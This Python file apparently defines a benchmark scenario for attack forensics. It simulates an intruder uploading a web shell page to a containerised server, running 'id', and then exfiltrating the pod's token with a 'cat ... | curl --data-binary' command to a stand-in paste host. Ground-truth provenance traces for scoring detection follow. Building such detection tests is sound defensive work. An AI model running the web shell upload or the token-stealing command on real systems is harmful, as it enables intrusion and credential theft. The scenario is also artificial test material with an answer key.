"""One request uploads a page to a server in a container. Later ones run it, and send the pod's token away."""

from bench.stories.guest.stage import Stage
from bench.stories.guest.web import SERVER, TOKEN, Site
from bench.stories.truth import Step, Trace, Truth, chain, connection, file, process

PAGE = "/uploads/avatar.page"


def play(stage: Stage) -> Truth:
    site = Site(stage, "web1")
    site.start_in_container(uid=33, volumes={})
    intruder, drop = stage.address(), stage.world.name("paste", stage.address())

    with stage.recording("web1"):
        site.await_visits(150, 250)
        site.request(intruder, "GET", "/index.page")
        upload = site.request(intruder, "PUT", PAGE, body="shell(query)")
        site.await_visits(120, 220)
        site.request(intruder, "GET", PAGE, "id")
        site.await_visits(30, 60)
        order = site.request(intruder, "GET", PAGE, f"cat {TOKEN} | curl -s --data-binary @- http://paste.example/")
        stage.world.await_requests(drop)
        site.await_visits(30, 60)

    roles = {
        "upload": upload.connection,
        "order": order.connection,
        "server": SERVER,
        "page": file(f"/srv/shop{PAGE}"),
        "first shell": process("dash", "* -c id"),
        "id": process("id"),
        "shell": process("dash", "* -c cat *"),
        "token": file(TOKEN),
        "cat": process("cat"),
        "curl": process("curl"),
        "drop": connection(drop),
    }
    theft = [*chain("page", "server", "shell", "cat", "curl", "drop"), Step("shell", "curl")]
    causes = [*chain("upload", "server", "page"), Step("order", "server"), Step("token", "cat")]
    return Truth(
        roles,
        [
            Trace("backward", f"ip:{drop}", [*causes, *theft], entry=("upload", "order"), fallback="curl"),
            Trace(
                "forward", f"file:/srv/shop{PAGE}", [*theft, *chain("server", "first shell", "id")], fallback="shell"
            ),
            Trace(
                "forward",
                f"ip:{intruder}",
                [*chain("upload", "server", "page"), Step("order", "server"), *theft[1:]],
                fallback="shell",
                cleans_up=True,
            ),
        ],
        leftovers=("page",),
    )
